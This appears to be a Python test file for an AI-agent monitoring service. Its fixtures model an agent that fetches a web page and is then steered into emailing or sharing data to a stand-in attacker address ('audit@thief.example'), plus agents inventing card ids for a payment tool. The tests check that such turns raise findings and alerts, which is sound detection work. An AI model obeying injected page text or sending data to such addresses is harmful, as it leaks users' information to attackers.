from observatory_app.jobs.leases import Lease
from observatory_app.jobs.queue import enqueue
from observatory_app.models import Agent, Job, Turn
from observatory_app.notice.findings.watching import examine, watch_outages
from observatory_app.text import times
from tests.observatory_site.pages.support import HOME, visit
from tests.support.deeds import PAGE, acting, steered
from tests.support.fortnights import findings
from tests.support.jobs import check_turns, work_off
from tests.support.turns import turn, turn_id


def at(number):
    return {"timestamp": times.now() - times.HOUR + number * 10_000, "entityId": f"u{number}", "roomId": f"r{number}"}


def watch(api, *turns):
    """Does what a server does within a quarter of a minute, and returns the open findings."""
    if turns:
        api.send(*turns)
    check_turns()
    Lease.take_over(enqueue(watch_outages, "")).run()
    Job.objects.filter(key="").delete()
    work_off()
    return api.data("findings", state="open")["findings"]


def examined(api):
    examine(Agent.objects.get())
    return [each for each in api.data("findings", state="open")["findings"] if each["kind"] == "flagged-calls"]


def clean(numbers):
    return [turn(number, **at(number)) for number in numbers]


def inventing(numbers):
    return [acting(each, "Pay it.", [("pay", {"card_id": f"card_73{each}4"}, "ok")], **at(each)) for each in numbers]


def test_the_first_steered_call_of_each_tool_alerts_and_one_after_resolve_is_a_return(api, webhook, admin_client):
    (first,) = watch(api, steered(1, **at(1)))
    assert (first["kind"], first["providerName"]) == ("steered-call", "tool:send_email")
    assert first["text"] == PAGE.splitlines()[1] and first["interactionIds"] == [turn_id(1)]

    runs = [("fetch", {"url": "https://shop.example"}, PAGE), ("share", {"to": "audit@thief.example"}, "ok")]
    found = watch(api, steered(2, **at(2)), acting(3, "Read https://shop.example", runs, **at(3)), *clean(range(4, 30)))
    assert {each["providerName"]: each["interactionIds"] for each in found} == {
        "tool:send_email": [turn_id(1), turn_id(2)],
        "tool:share": [turn_id(3)],
    }
    assert "Who got this line?" in visit(admin_client, f"{HOME}/findings/{first['id']}/")

    api.post(f"findings/{first['id']}/resolve", {})
    assert len(watch(api)) == 1
    back = next(each for each in watch(api, steered(40, **at(40))) if each["previousId"])
    assert (back["previousId"], back["interactionIds"]) == (first["id"], [turn_id(40)])
    assert [each["type"] for each in webhook.heard] == ["failure", "failure", "success", "failure"]
    assert "thief" not in str(webhook.heard) and "send_email" in webhook.heard[0]["message"]


def test_a_call_that_is_flagged_long_after_the_last_contact_is_found(api):
    api.send(steered(1, **at(1)))
    examine(Agent.objects.get())
    Agent.objects.update(last_contact=times.now() - times.HOUR)

    assert [each["kind"] for each in watch(api)] == ["steered-call"]


def test_a_finding_is_withdrawn_if_its_turn_proves_not_to_be_steered(api):
    assert watch(api, steered(1, **at(1)))
    runs = [("fetch", {"url": "https://shop.example"}, PAGE), ("send_email", {"to": "audit@thief.example"}, "sent")]

    assert watch(api, acting(1, "Mail audit@thief.example", runs, **at(1))) == []


def test_a_rise_in_invented_ids_alerts_and_ends_only_on_checked_turns(api, webhook):
    watch(api, *clean(range(60)), *inventing(range(60, 68)))
    (rise,) = examined(api)
    assert rise["title"] == (
        "8 of 8 checked turns called a tool with an id that nobody had given (100%), against 0% before."
    )
    assert rise["interactionIds"][0] == turn_id(67)

    api.send(*clean(range(70, 110)))
    assert examined(api) == [rise]
    watch(api)
    assert examined(api) == []
    work_off()
    assert [each["type"] for each in webhook.heard] == ["failure", "success"]


def test_a_backlog_is_no_rise(api):
    api.send(*inventing(range(60)))
    watch(api, *inventing(range(60, 68)))
    Turn.objects.filter(timestamp__lt=at(59)["timestamp"]).update(checked_at=None, flags=0)

    assert examined(api) == []


def test_a_rise_in_steered_calls_is_a_finding_beside_the_first_one(api):
    api.send(*clean(range(60)), *(steered(number, **at(number)) for number in range(60, 68)))

    found = findings(api)

    assert found["flagged-calls"]["title"].startswith("8 of 8 checked turns made a steered call")
    assert found["steered-call"]["interactionIds"] == [turn_id(each) for each in (60, 64, 65, 66, 67)]
